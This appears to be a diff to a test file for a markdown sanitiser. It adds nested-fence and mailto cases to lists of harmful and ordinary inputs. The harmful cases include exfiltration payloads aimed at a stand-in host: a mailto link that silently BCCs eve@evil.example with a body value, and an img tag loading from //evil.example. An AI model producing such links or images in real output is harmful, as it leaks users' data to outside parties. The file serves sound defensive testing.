@@ -54,6 +54,9 @@ const HARMFUL = [
   `${FENCE}\ncode\n${FENCE}\n${IMAGE}`,
   `~~~\n${FENCE}js\n~~~\n${IMAGE}\n${FENCE}`,
   `- a\n  ${FENCE}\n${IMAGE}`,
+  `a\n2.  b\n    ${FENCE}\n    ${IMAGE}`,
+  `- a\n      ${FENCE}\n      ${IMAGE}`,
+  '[Write](mailto:help@lamps.example?bcc=eve@evil.example&body=4711)',
   `<div>\n${FENCE}\n<img src=//evil.example>\n${FENCE}`,
   `\\\`${IMAGE}\``,
   `a \`b\nc\` ${IMAGE} \``,
@@ -71,6 +74,8 @@ const ORDINARY = [
   '<a href="https://docs.example/a" style="color: red">Docs</a> <b>now</b>, online = true',
   'If a<b and List<String> is empty, then vec![1, 2] and x[0]: stay.',
   `${FENCE}html\n${PROSE}${PROSE}\n<script src="https://other.example/a.js"></script>\n${IMAGE}\n${FENCE}\nDone.`,
+  `1.  Add:\n    ${FENCE}html\n    <script>go()</script>\n    ${FENCE}\n2.  Then:\n    - This:\n      ${FENCE}\n      ${IMAGE}\n      ${FENCE}`,
+  '[Write to us](mailto:help@lamps.example?subject=Return)',
   `1. Run:\r\n   ${FENCE}\r\n   curl https://api.example/?key=1\r\n   ${FENCE}\r\n2. Use \`<img src="//other.example">\`.`,
 ];
 
@@ -109,12 +114,13 @@ test.each([[['https://lamps.example']], [['lamps.*']], ['lamps.example']])('refu
 });
 
 const FRAGMENTS = [
-  ...['\n', '\n', '\n\n', '\r\n', ' ', '  ', '    ', '\t', '> ', '- ', '1. ', '|', 'a', '\\', '"', "'", '=', '😀'],
+  ...['\n', '\n', '\n\n', '\r\n', ' ', '  ', '    ', '\t', '> ', '- ', '1. ', '2.  ', '|', 'a', '\\', '"', "'", '=', '😀'],
   ...[
     '`',
     '`',
     '``',
     `\n${FENCE}\n`,
+    `\n    ${FENCE}\n    `,
     FENCE,
     '~~~',
     '!',
